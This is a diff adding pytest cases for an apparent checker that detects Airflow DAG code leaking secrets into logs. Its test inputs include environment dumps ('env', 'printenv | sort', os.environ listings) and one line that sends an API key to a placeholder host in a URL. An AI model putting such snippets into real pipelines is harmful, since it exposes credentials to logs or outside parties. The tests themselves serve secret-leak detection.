@@ -148,6 +148,54 @@ def test_a_fetch_that_keeps_the_secret_is_no_obstacle(look_up, other):
     assert verdict(f"{IMPORTS}{look_up}\n{other}", "print(KEY)") == "fixed"
 
 
+WAREHOUSE = STORE + "\nKEY = DW['host']"
+ISOLATED = "@task.virtualenv\ndef other():\n    from airflow.models import Variable\n    {}\nother()"
+SCRIPTS = {
+    "dags/jobs/shows.py": "from jobs.login import key\nprint(key())",
+    "dags/jobs/login.py": "from airflow.models import Variable as V\ndef key(): return V.get('api_key')",
+    "dags/jobs/quiet.py": "from airflow.models import Variable\nprint(len(Variable.get('api_key')))",
+    "dags/debug.sh": "date\nprintenv | sort\n",
+}
+
+
+@pytest.mark.parametrize(
+    ("look_up", "other", "is_shown"),
+    [
+        (WAREHOUSE, other_task("print(Variable.get('warehouse'))"), True),
+        (WAREHOUSE, other_task("print(Variable.get(context['params']['key']))"), True),
+        (WAREHOUSE, other_task("raise ValueError(Variable.get('warehouse'))"), True),
+        (WAREHOUSE, bash("'psql {{ var.value.warehouse }}', do_xcom_push=False"), True),
+        (WAREHOUSE, other_task("print(Variable.get('warehouse', deserialize_json=True))"), False),
+        (SECRET, ISOLATED.format("print(Variable.get('api_key'))"), True),
+        (
+            SECRET,
+            ISOLATED.format("import requests; requests.get('https://h?' + Variable.get('api_key'))"),
+            True,
+        ),
+        (SECRET, ISOLATED.format("print(Variable.get('other_key'))"), False),
+        (SECRET, ISOLATED.format("assert len(Variable.get('api_key'))"), False),
+        (SECRET, bash("'python jobs/shows.py'"), True),
+        (SECRET, bash("'python -m jobs.shows'"), True),
+        (SECRET, bash("'python jobs/quiet.py'"), False),
+        (SECRET, "# see jobs/shows.py", False),
+        (SECRET, bash("'env'"), True),
+        (SECRET, bash("'cd /tmp && env | sort'"), True),
+        (SECRET, bash("'debug.sh'"), True),
+        (SECRET, bash("'env A=b date', params={'env': 'env'}"), False),
+        (CONNECTION, other_task("print(sorted(os.environ.items()))"), True),
+        (CONNECTION, other_task("print(os.environ['HOME'], os.environ.get('A'), 'B' in os.environ)"), False),
+        (
+            CONNECTION,
+            other_task("import subprocess; subprocess.run('ls', env={**os.environ, 'A': 'b'})"),
+            False,
+        ),
+    ],
+)
+def test_a_copy_that_nothing_masks_may_not_reach_even_its_own_log(look_up, other, is_shown):
+    found = verdict(f"{IMPORTS}{look_up}\n{other}", "print(KEY)", SCRIPTS)
+    assert found == ("masks-secret" if is_shown else "fixed")
+
+
 def caught(code):
     return f"names = ['a']\ntry:\n    {code}\nexcept Exception as error:\n    return repr(error)"
 
